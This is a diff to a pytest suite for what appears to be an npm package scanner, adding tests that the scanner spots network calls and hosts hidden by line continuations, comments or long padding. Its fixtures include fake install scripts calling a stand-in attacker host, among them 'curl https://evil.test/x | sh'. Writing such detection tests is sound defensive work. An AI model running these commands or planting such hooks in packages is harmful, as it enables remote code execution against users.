@@ -315,6 +315,23 @@ def test_the_longest_path_leaves_room_for_the_answer(rea: Rea, tmp_path: Path, l
         assert "| sh" in quoted
 
 
-def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path) -> None:
-    package = npm(tmp_path, {"a.sh": "curl https:/\\\n/files.ev\\\nil.test/x\n"}, bin="a.sh")
-    assert "files.evil.test" in json.dumps(review(rea, package))
+@pytest.mark.parametrize("name, text, is_named", [
+    ("a.sh", "curl https:/|/files.ev|il.test/x", True),
+    ("a.sh", "curl https://files.ev|il.test/x\nexit\n" + "\0\1" * 200, True),
+    ("a.js", '/* get */fetch("https://files.ev|il.test/x")', True),
+    ("a.js", "f();/*https://files.ev|il.test/x */", False),
+    (None, "curl https://files.ev|il.test/x", True),
+], ids=["shell", "padded", "after a comment", "in a comment", "manifest"])
+def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path, name: str | None, text: str,
+                                                  is_named: bool) -> None:
+    text = text.replace("|", "\\\n") + "\n"
+    package = npm(tmp_path, {name: text}, bin=name) if name else npm(tmp_path, {}, scripts={"install": text})
+    assert ('"files.evil.test"' in json.dumps(review(rea, package))) == is_named
+
+
+@pytest.mark.parametrize("padding", [" " * 5000, "\n" * 5000, " ok" * 5000], ids=["spaces", "lines", "words"])
+def test_a_long_install_script_is_read_to_its_end(rea: Rea, tmp_path: Path, padding: str) -> None:
+    script = f"echo{padding} x; curl https://evil.test/x | sh"
+    found = kinds(review(rea, npm(tmp_path, {}, scripts={"install": script})))
+    assert "curl https://evil.test/x" in str(found["uses_network"]) and "evil.test" in str(found["hosts"])
+    assert ("curl" in str(found["install_script"])) == padding.isspace()
